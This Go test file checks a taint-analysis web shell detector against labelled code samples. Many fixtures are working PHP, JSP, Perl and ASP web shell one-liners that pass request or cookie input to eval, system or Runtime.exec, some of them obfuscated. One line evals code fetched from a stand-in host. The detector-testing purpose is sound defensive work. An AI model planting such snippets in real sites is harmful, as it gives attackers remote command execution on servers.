package taint

import (
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
)

func TestDataIsFollowedThroughSessionsAndObjects(t *testing.T) {
	checkKinds(t, PHP, "<?php ", map[Kind][]string{
		WebShell: {
			`if (isset($_SESSION['s'])) { eval($_SESSION['s']); } else { $_SESSION['s'] = $_POST['k']; }`,
			`system($_SESSION[$slot]); $_SESSION[$slot] = $_COOKIE['k'];`,
			`class Job { function __invoke($t) { passthru($t); } } $j = new Job(); $j($_GET['k']);`,
			`class Job { public function go($t) { eval($t); } } call_user_func([new Job(), 'go'], $_GET['k']);`,
			`class Job { static function go($t) { eval($t); } } array_map('Job::go', $_GET);`,
			`class Job { function __construct($t) { $this->t = $t; } function __destruct() { eval($this->t); } } new Job($_GET['k']);`,
			`class Job { public $t = ''; function __toString() { return exec($this->t); } } $j = new Job(); $j->t = $_GET['k']; echo $j;`,
			`$go = function ($t) { eval($t); }; $go($_GET['k']);`,
			`function go($f, $a) { $f($a); } go('system', $_GET['k']);`,
			`$f = new ReflectionFunction('system'); $f->invoke($_GET['k']);`,
			`foreach ($_POST as $k => $v) { $$k = $v; } $f($a);`,
			`$t = $_GET['k']; preg_replace('/a/e', 'eval($t)', 'a');`,
			`mb_ereg_replace('a', $_GET['k'], 'a', 'e');`,
			`class A { public function go($f, $a) { $f($a); } } class B { public function go() {} } $a->go($_GET['f'], $_GET['a']);`,
			`$a = '` + strings.Repeat("$n=Q#1;", 120) + `'; $b = $a . $a . 'evQ#al($_POQ#ST[1]);'; $f = create_function('', str_replace('Q#', '', $b));`,
			`$t = tempnam('/tmp', 'a'); file_put_contents($t, $_POST['k']); include $t;`,
			`eval(unknown_decoder($_POST['k'])); /*` + strings.Repeat(" padding", smallPage) + `*/`,
		},
		Clean: {
			`$_SESSION['name'] = $_POST['name']; $_SESSION['job'] = 'uptime'; system($_SESSION['job']);`,
			`class Ping { function __construct($h) { $this->h = escapeshellarg($h); } function go() { system($this->h); } } new Ping($_GET['h']);`,
			`function each_of($f, $a) { $f($a); } each_of('trim', $_GET['k']);`,
			`function again($f) { $f($f); $f($f); } again('again');`,
		},
	})
}

func TestJavaReflectionAndClassLoaders(t *testing.T) {
	checkKinds(t, JSP, "<% String k = request.getParameter(\"k\"); ", map[Kind][]string{
		WebShell: {
			`Class c = Class.forName("java.lang.Runtime"); c.getMethod("exec", String.class).invoke(r, k);`,
			`Method m = c.getMethod(new String(new char[]{101, 120, 101, 99}), String.class); m.invoke(r, new Object[]{k});`,
			`List l = new ArrayList(); l.add(k); Class.forName("java.lang.Process" + "Builder").getConstructors()[0].newInstance(l);`,
			`Class.forName(request.getHeader("c")).getMethod(request.getHeader("m")).invoke(null, k);`,
			`new URLClassLoader(new URL[]{new URL(k)}).loadClass("A").newInstance();`,
			`new java.beans.Expression(Runtime.getRuntime(), "exec", new Object[]{k}).getValue();`,
			`loader.loadClass("$$BCEL$$" + k).newInstance();`,
			`engine.eval((String) session.getAttribute("s")); session.setAttribute("s", k);`,
			`\u0052\u0075\u006e\u0074\u0069\u006d\u0065.getRuntime().\u0065\u0078\u0065\u0063(k);`,
		},
		Clean: {
			`Class.forName("org.postgresql.Driver").newInstance(); bean.getClass().getMethod("setName", String.class).invoke(bean, k);`,
			`Class.forName(k).newInstance();`,
		},
	})
}

func TestShortPerlAndASPShells(t *testing.T) {
	checkKinds(t, Python, "#!/usr/bin/perl\n", map[Kind][]string{
		WebShell: {"my $t = $q->param('k');\nprint `$t 2>&1`;", `system(param("k"));`, `$t = $ENV{'HTTP_K'}; open(OUT, "$t |");`},
		Clean: {
			"my $t = param('k');\n# system($t);\nsystem('ping', $t);",
			`my $t = param('k'); my $job = $jobs{$t}; system($job);`,
			`my $t = param('k'); eval { save($t) };`,
		},
	})
	checkKinds(t, ASP, "<html>\n", map[Kind][]string{
		WebShell: {
			`<%eval request("k")%>`,
			`<% var t = Request.Item["k"]; eval(t, "unsafe"); %>`,
			`<% byte[] b = Convert.FromBase64String(Request.Form["k"]); Assembly.Load(b); %>`,
			`<% Process.Start("/bin/sh", "-c " + Request["k"]); %>`,
		},
		Clean: {`<%# Eval("Name") %> <%= Request["k"] %>`, `<% db.Execute(Request("k")) %>`},
	})
}

func TestSignsOfAPageThatCouldNotBeFollowed(t *testing.T) {
	long := strings.Repeat(`$rows[] = render($row, 'a');`, smallPage/10)
	for want, pages := range map[Sign][]string{
		DecodedCode:   {`keep(openssl_decrypt($_POST['k'], 'aes128', $key)); eval(kept());`},
		UnknownCode:   {`apcu_store('a', $_POST['k']); eval(apcu_fetch('a'));`, `$s = $_SERVER; eval($s['HTTP_K']);`},
		FetchedCode:   {`eval('?>' . file_get_contents('https://a.example/a.txt'));`},
		UnknownCall:   {`$f = strtr('abc', $from, $to); $f($_POST['k']);`, `$p[$i] .= $_COOKIE[$i]; $p[1]($p[2]);`},
		HiddenCall:    {`$f = 'pass' . 'thru'; $f($job);`, `$f = base64_decode('c3lzdGVt'); $f($job);` + long},
		HiddenInclude: {`@include "\x2fsrv/\x63\x61che/.a.dat";` + long, `$p = base64_decode('L3Nydi8uYS5pY28='); require $p;`},
		OddInclude:    {`include __DIR__ . '/img/a.gif';` + long, `include '/dev/shm/a';`},
		Packed:        {`$t = '` + strings.Repeat("QUJD", 2000) + `'; eval(unscramble(base64_decode($t)));`},
		Obfuscated:    {strings.Repeat(`$a["\x6e\141me"] = 1;`, 8), `$_ = []; $__ = $_[0]; $__++; $___ = $__; $__++; $___ .= $__; $___($_);`},
		NoSign: {
			`$page = $_GET['p']; eval(compiled($template));` + long,
			`$data = base64_decode($_POST['image']); system('uptime');`,
			`$routes = ['a' => function ($in) {}]; $go = $routes[$name]; $go($_POST);`,
			`require 'app.php'; $handler = handler(); $handler($_POST['k']);`,
			`include 'icons/a.svg'; include 'footer.html'; include $folder . '/a.php';`,
			`$login = base64_decode($_SERVER['HTTP_AUTHORIZATION']); exec(getenv('DEPLOY'));`,
			`$row = load($_GET['id']); assert($row); include '/tmp/cache/settings.php';`,
			`$go = route($_GET['to']); $go($_POST); function route($to) { return lookup($to); }`,
			`$run = 'exec'; $run('uptime');`,
			strings.Repeat(`$magic[] = "\x89\x61\x62\x00\x63";`, 20),
			`$logo = '` + strings.Repeat("QUJD", 2000) + `'; echo base64_decode($logo);`,
		},
	} {
		for _, code := range pages {
			result := php(code)
			assert.Equal(t, want, result.Sign, code[:min(len(code), 120)])
			assert.Equal(t, Clean, result.Kind, code[:min(len(code), 120)])
		}
	}
}
